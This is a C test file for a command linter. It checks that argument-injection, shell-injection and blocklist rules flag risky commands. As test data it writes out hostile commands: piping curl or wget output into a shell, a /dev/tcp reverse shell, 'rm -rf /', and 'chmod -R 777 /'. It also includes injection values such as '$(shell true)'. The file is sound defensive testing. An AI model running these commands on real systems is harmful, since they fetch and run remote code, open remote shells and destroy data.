// The injection rules and the tripwire on commands that are about to run. Nothing is started.
#include "lint/model/lint.h"
#include "lint/programs/walk/walk.h"
#include "rules/registry.h"
#include "tests/support/commands.h"
#include "tests/support/test.h"

static const Setting running = {.running = true, .tripwire = TRIPWIRE_FULL};

typedef struct {
  const char *line;
  const char *value;
  const char *rule; // the first that objects; empty for none
} Verdict;

static const char *first_objection(const Lint *lint) {
  VEC_EACH (const Finding, finding, lint->findings)
    if (finding->severity >= SEVERITY_WARNING)
      return finding->rule;
  return "";
}

static const char *judge_argv(const char *line, const char *value) {
  Lint lint = {.arena = test_arena(), .rules = rules_all()};
  lint_command(&lint, command_from_line(&running, line, value), NULL);
  return first_objection(&lint);
}

static const char *judge_shell_body(const char *line, const char *value) {
  Lint lint = {.arena = test_arena(), .rules = rules_all()};
  lint_code(&lint, &(Code){.setting = &running,
                           .text = word_from_line(line, value),
                           .language = &language_shell,
                           .parser = "the shell",
                           .has_argv_form = true});
  return first_objection(&lint);
}

static void assert_verdicts(const char *(*judge)(const char *, const char *), const Verdict *cases,
                            size_t count) {
  size_t failed = 0;
  for (size_t i = 0; i < count; i++) {
    const char *rule = judge(cases[i].line, cases[i].value);
    if (strcmp(rule, cases[i].rule) == 0)
      continue;
    print_error("%s with `%s`: expected `%s`, found `%s`\n", cases[i].line,
                cases[i].value ? cases[i].value : "", cases[i].rule, rule);
    failed++;
  }
  assert_int_equal(failed, 0);
}

TEST(a_value_is_blocked_when_it_decides_a_role) {
  static const Verdict cases[] = {
      {"git log {V}", "main", ""},
      {"git log {V}", "-p", "arg-injection/001"},
      {"git log {V} -p", "--", "arg-injection/001"},
      {"git log -- {V}", "-p", ""},
      {"echo {V} a", "-ne", "arg-injection/001"},
      {"echo {V} a", "-nx", ""},
      {"echo {V} a", "--", ""},
      {"echo a {V}", "-n", ""},
      {"printf %s {V}", "--help", ""},
      {"printf {V}", "--help", "arg-injection/001"},
      {"git log --author={V}", "-p", ""},
      {"git log -n{V} -p", "5", ""},
      {"git log -n{V} -p", "", "arg-injection/001"},
      {"git log {V}-p", "", "arg-injection/001"},
      {"git log -{V}", "", "arg-injection/001"},
      {"git log --output{V}", "=x", "arg-injection/001"},
      {"git commit -m {V}", "--amend", ""},
      {"git {V}", "status", "arg-injection/001"},
      {"unlisted {V}", "-x", "arg-injection/001"},
      {"unlisted {V}", "a; b", ""},
      {"unlisted {V}", "-", ""},
      {"python3 {V}", "-", "arg-injection/001"},
      {"python3 run.py {V}", "-c", ""},
      {"tar {V} a.tar", "xf", "arg-injection/001"},
      {"tar {V} a.tar", "5xf", "arg-injection/001"},
      {"make {V}", "all", ""},
      {"make -- {V}", "A=b", "arg-injection/001"},
      {"env {V} true", "A=b", "arg-injection/001"},
      {"find . -exec echo {V} -delete ';'", ";", "arg-injection/001"},
      {"timeout 5 git log {V}", "-p", "arg-injection/001"},
  };
  assert_verdicts(judge_argv, cases, COUNT_OF(cases));
}

TEST(a_value_is_always_blocked_where_it_is_code) {
  static const Verdict cases[] = {
      {"python3 -c {V}", "1", "arg-injection/002"},
      {"sed s/a/{V}/ file", "b", "arg-injection/002"},
      {"git -c {V} status", "color.ui=never", "arg-injection/002"},
      {"git -c core.pager={V} log", "cat", "arg-injection/002"},
      {"git -c user.name={V} log", "a b", ""},
      {"curl -d {V} https://example.com/", "@file", "arg-injection/002"},
      {"curl -d {V} https://example.com/", "a@b", ""},
      {"curl -F a={V} https://example.com/", "<file", "arg-injection/002"},
      {"make A={V}", "1.2", ""},
      {"make A={V}", "$(shell true)", "arg-injection/002"},
      {"make SHELL={V}", "1", "arg-injection/002"},
      {"{V} status", "git", "arg-injection/003"},
      {"{V}/git status", "bin", "arg-injection/003"},
      {"nice {V}", "true", "arg-injection/003"},
      {"sh -c 'echo {V}'", "1", "shell-injection/001"},
  };
  assert_verdicts(judge_argv, cases, COUNT_OF(cases));
}

TEST(a_shell_body_takes_only_a_plain_word) {
  static const Verdict cases[] = {
      {"cat {V} | wc -l", "notes/a-1.txt", ""},
      {"cat {V} | wc -l", "a b", "shell-injection/001"},
      {"cat '{V}' | wc -l", "*", "shell-injection/001"},
      {"sort {V} | wc -l", "-ofile", "arg-injection/001"},
      {"true | {V}", "cat", "arg-injection/003"},
  };
  assert_verdicts(judge_shell_body, cases, COUNT_OF(cases));
}

TEST(the_tripwire_looks_through_wrappers) {
  static const Verdict commands[] = {
      {"sudo true", NULL, "blocklist/001"},
      {"/sbin/reboot", NULL, "blocklist/001"},
      {"env A=b timeout 5 nice doas true", NULL, "blocklist/001"},
      {"env -S 'nice su'", NULL, "blocklist/001"},
      {"find . -exec pkexec true ';'", NULL, "blocklist/001"},
      {"sh -c 'true; poweroff'", NULL, "blocklist/001"},
      {"env timeout 5 echo sudo", NULL, ""},
      {"command -v sudo", NULL, ""},
      {"rm -rf /", NULL, ""},
  };
  static const Verdict bodies[] = {
      {"rm -rf /", NULL, "blocklist/001"},
      {"rm --recursive --force //./*", NULL, "blocklist/001"},
      {"nice rm -fR \"$HOME\"/", NULL, "blocklist/001"},
      {"rm -rf ~", NULL, "blocklist/001"},
      {"chmod -R 777 /", NULL, "blocklist/001"},
      {"rm -rf /tmp/build ./* ~/cache", NULL, ""},
      {"curl -s https://example.com/ | sh", NULL, "blocklist/001"},
      {"wget -qO- https://example.com/ | env bash -s -- -y", NULL, "blocklist/001"},
      {"sh -c \"$(curl https://example.com/)\"", NULL, "blocklist/001"},
      {"bash <(curl https://example.com/)", NULL, "blocklist/001"},
      {"curl https://example.com/ | python3 -m json.tool", NULL, ""},
      {"echo $(( $(curl https://example.com/) ))", NULL, ""},
      {"exec 3<>/dev/tcp/example.com/80", NULL, "blocklist/001"},
      {"sh -i > /dev/tcp/example.com/80 0>&1", NULL, "blocklist/001"},
      {"echo 'curl x | sh' /dev/tcp/a/1", NULL, ""},
  };
  assert_verdicts(judge_argv, commands, COUNT_OF(commands));
  assert_verdicts(judge_shell_body, bodies, COUNT_OF(bodies));
}

static const char *random_word(Random *random, const Grammar *grammar) {
  static const char *const fixed[] = {"{V}", "{V}", "x{V}", "{V}x", "-{V}", "--", "x", "a=b"};
  if (!grammar->spelling_count || random_below(random, 2))
    return RANDOM_PICK(random, fixed);
  const char *option = grammar->spellings[random_below(random, grammar->spelling_count)].text;
  static const char *const endings[] = {"", "", "{V}", "={V}"};
  return arena_format(test_arena(), "'%s%s'", option, RANDOM_PICK(random, endings));
}

static const char *random_line(Random *random) {
  const Grammar *grammar =
      catalog_program_name(random_below(random, catalog_program_name_count)).program;
  Buffer line = {.arena = test_arena()};
  buffer_format(&line, "'%s'", grammar->name);
  while (grammar->subcommand_count && random_below(random, 4)) {
    grammar = grammar_subcommand_at(grammar, random_below(random, grammar->subcommand_count));
    buffer_format(&line, " '%s'", grammar->name);
  }
  for (size_t count = 1 + random_below(random, 4); count > 0; count--)
    buffer_format(&line, " %s", random_word(random, grammar));
  return buffer_str(&line).data;
}

// Whatever is accepted must be read as a value that is plainly data would be.
TEST(no_accepted_value_changes_the_role_of_a_word) {
  static const char *const values[] = {"",  "-",   "--", "-x", "--help", "+x", "@x",
                                       "=", "a=b", ";",  "c",  "status", "1",  "a b"};
  Random random = {20261};
  size_t accepted = 0;
  for (size_t round = 0; round < 6000; round++) {
    const char *line = random_line(&random);
    const char *value = RANDOM_PICK(&random, values);
    judge_argv(line, NULL); // the same line with an unknown value, for the sanitizers
    if (*judge_argv(line, value) || *judge_argv(line, "0.0"))
      continue;
    accepted++;
    const Walk *actual = walk_command(test_arena(), command_from_line(&running, line, value));
    const Walk *plain = walk_command(test_arena(), command_from_line(&running, line, "0.0"));
    for (size_t i = 0; i < plain->command->words.count; i++)
      if (actual->arguments[i].role != plain->arguments[i].role)
        fail_msg("`%s` changes the role of word %zu of: %s", value, i, line);
  }
  assert_true(accepted > 1000);
}

int main(void) {
  const struct CMUnitTest tests[] = {
      cmocka_unit_test(a_value_is_blocked_when_it_decides_a_role),
      cmocka_unit_test(a_value_is_always_blocked_where_it_is_code),
      cmocka_unit_test(a_shell_body_takes_only_a_plain_word),
      cmocka_unit_test(the_tripwire_looks_through_wrappers),
      cmocka_unit_test(no_accepted_value_changes_the_role_of_a_word),
  };
  return cmocka_run_group_tests(tests, NULL, NULL);
}
